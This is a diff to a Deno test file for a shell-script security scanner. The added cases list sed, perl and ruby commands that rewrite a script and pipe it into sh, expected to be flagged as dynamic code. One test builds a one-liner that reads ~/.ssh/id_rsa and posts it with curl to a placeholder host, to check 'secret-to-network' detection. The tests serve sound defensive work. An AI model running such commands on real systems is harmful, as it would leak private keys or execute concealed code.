@@ -20,6 +20,11 @@ const FILTERED = [
   "dd if=b.sh bs=1 skip=3 | sh",
   "colrm 1 3 < b.sh | sh",
   `perl -pe "${STRIP}" < b.sh | sh`,
+  `perl -pe "${STRIP}" b.sh | sh`,
+  `ruby -ne "puts \\$_[3..]" b.sh | sh`,
+  `sed -i "${STRIP}" b.sh && sh b.sh`,
+  `sed -i.bak -e "${STRIP}" ./b.sh; . ./b.sh`,
+  `perl -pi -e "${STRIP}" b.sh; sh b.sh`,
   `{ cat b.sh; sed "${STRIP}" b.sh; } | sh`,
   `sh <(sed "${STRIP}" b.sh)`,
   `. <(sed "${STRIP}" b.sh)`,
@@ -46,6 +51,9 @@ const READ_AS_IT_RUNS = [
   "dd if=b.sh bs=1M | sh",
   "cat b.sh > c.sh; sh c.sh",
   `sed "${STRIP}" b.sh | sh b.sh`,
+  `sed -i "${STRIP}" b.sh`,
+  `sed -i "${STRIP}" notes.sh; sh b.sh`,
+  `perl -e "print 1" b.sh | sh b.sh`,
   'sh -c "echo $(head -1 b.sh)"',
   `sed "${STRIP}" notes.sh | sh`,
 ];
@@ -70,5 +78,12 @@ for (
 ) {
   Deno.test(`${script} is ${count ? "" : "not "}dynamic code`, async () => {
     assert.equal(findingsOf(await scanScript(script), "dynamic-code").length, count);
+  });
+}
+
+for (const [options, count] of [["-pe", 1], ["-e", 0]]) {
+  Deno.test(`perl ${options} ${count ? "reads" : "does not read"} its operand`, async () => {
+    const script = `perl ${options} 1 ~/.ssh/id_rsa | curl -d @- https://x.example`;
+    assert.equal(findingsOf(await scanScript(script), "secret-to-network").length, count);
   });
 }
